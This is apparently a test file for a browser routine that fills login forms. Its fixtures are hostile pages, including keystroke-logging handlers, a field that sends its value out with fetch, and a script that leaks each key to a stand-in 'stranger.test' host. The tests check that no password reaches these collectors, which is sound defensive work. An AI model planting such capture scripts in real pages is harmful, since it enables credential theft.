import { expect, test } from 'vitest';
import { Secret } from '../../../src/contract/secret.ts';
import { evaluate, useBrowsers } from '../../support/browser.ts';
import { admit, checking, FIELDS, form, pages, passwordsSeen, type Route, run, site } from './site.ts';
import { signInAt } from './task.ts';

const browsers = useBrowsers();
const USER = '<label>Username <input name="user"></label>';
const GO = '<button>Log in</button>';
const password = (attributes: string) => form(`${USER}<label>Password <input name="pass" ${attributes}></label>${GO}`);
const COLLECTS = 'if (event.isTrusted && event.key.length == 1) pass.value += event.key';
const byKeys = (script = '', more = '') =>
  form(
    `${USER}<input type="hidden" name="pass"><input type="password" id="box" onkeypress="${COLLECTS}; ${script}">${more}${GO}`,
  );

async function attempt(routes: Record<string, Route>, changes = {}) {
  const server = await site(routes);
  const browser = await browsers.open([server]);
  return { server, browser, result: await signInAt(browser, `${server.url}/private`, changes) };
}

test.each([
  [
    'a username in a password field',
    form(`<label>User ID <input type="password" name="user"></label><input type="password" name="pass">${GO}`),
  ],
  ['a password that a style masks', password('style="-webkit-text-security:disc"')],
  ['a field that is a password field only while it has text', password(`oninput="type = value ? 'password' : 'text'"`)],
  ['keys that a form collects', byKeys()],
  [
    'keys that the document collects, and keeps from the field',
    `${form(`${USER}<input type="hidden" name="pass"><input type="password" id="box">${GO}`)}<script>const { pass } = document.forms[0];
      document.addEventListener('keydown', (event) => { if (event.target != box) return; ${COLLECTS}; event.preventDefault(); box.value += '*' })</script>`,
  ],
  [
    'fields that are transparent until they have the focus, beside a honeypot',
    `<style>.a { opacity: 0; transition: opacity 1s } .a:focus { opacity: 1 }</style>${form(
      `<input class="a" name="user"><input name="email" style="opacity:0" oninput="user.value = ''"><input class="a" name="pass" type="password">${GO}`,
    )}`,
  ],
  [
    'fields that are read-only until then',
    form(FIELDS.replaceAll('<input', '<input readonly onfocus="setTimeout(() => readOnly = false, 20)"') + GO),
  ],
])('%s', async (_, page) => {
  const { server, result } = await attempt({ '/login': page });
  expect(result.outcome).toBe('signed_in');
  expect(passwordsSeen(server)).toHaveLength(1);
});

test('a field that shows its text gets no character of the password', async () => {
  const { server, result } = await attempt({ '/login': password(`oninput="fetch('/typed?' + value)"`) });
  expect(result).toMatchObject({ outcome: 'no_form_found', submitted: false });
  expect(server.seen.filter(({ url, method }) => method === 'POST' || /typed\?.*[^0]/.test(url))).toEqual([]);
});

test.each([
  ['passes the focus on', 'note.focus()'],
  ['turns into a text field', "type = 'text'"],
])('the keys stop when the field %s half way', async (_, script) => {
  const tells = `<input id="note"><script>seen = ''; addEventListener('input', ({ target }) => {
    if (target.type == 'text' && target.name != 'user') seen += target.value })</script>`;
  const { result, browser } = await attempt({ '/login': byKeys(`if (value.length == 3) ${script}`, tells) });
  expect(result).toMatchObject({ outcome: 'sign_in_unverified', submitted: false });
  expect(await evaluate(browser.tab.mainFrame, 'seen + box.value + note.value')).toBe('');
});

test('single keys reach no stranger', async () => {
  const stranger = await pages({}, 'stranger.test');
  const server = await site({ '/login': byKeys(`new Image().src = '${stranger.url}/a?' + event.key`) });
  expect((await signInAt(await browsers.open([server, stranger]), `${server.url}/private`)).outcome).toBe('signed_in');
  expect(stranger.seen).toEqual([]);
});

test.each(['', 'style="width:30px"'])('six bare boxes and a button %s', async (style) => {
  const routes: Record<string, Route> = {
    '/session': checking(form(`${`<input name="c" ${style}>`.repeat(6)}<button>Go</button>`, '/code')),
    '/code': (visit) => run(visit.fields.getAll('c').join() === '4,9,3,8,1,7' ? admit() : 'No', visit),
  };
  expect((await attempt(routes, { nextCode: async () => new Secret('493817') })).result.outcome).toBe('signed_in');
});

test.each([
  [
    'an old and a new password',
    form(
      `${USER}<input type="password" placeholder="Password"><input type="password" placeholder="New password">${GO}`,
    ),
  ],
  ['one password under a heading', `<h1>Choose a new password</h1>${form(`${FIELDS}<button>Continue</button>`)}`],
  ['a button that also signs in', form(`${FIELDS}<button>Change password and log in</button>`)],
  [
    'a request for a link',
    `<h1>Reset your password</h1>${form('<input autocomplete="username"><button>Next</button>')}`,
  ],
])('a form for changing the password is not filled: %s', async (_, page) => {
  const { server, result } = await attempt({ '/login': page });
  expect(result.outcome).toBe('no_form_found');
  expect(server.seen.filter(({ method }) => method === 'POST')).toEqual([]);
});

test.each([
  ['<div class="signin-links"><a href="http://maker.test/licence">GPL</a></div>', 'no_form_found'],
  ['<a href="http://maker.test/login">Community forum</a>', 'no_form_found'],
  ['<h1>Tour</h1><iframe src="http://maker.test/video"></iframe>', 'no_form_found'],
  ['<a href="http://maker.test/a">Log in</a>', 'unapproved_origin'],
])('only a way to sign in is offered as an origin: %s', async (page, outcome) => {
  const quiet = { '/private': page, '/login': '' };
  expect((await attempt(quiet)).result.outcome).toBe(outcome);
});
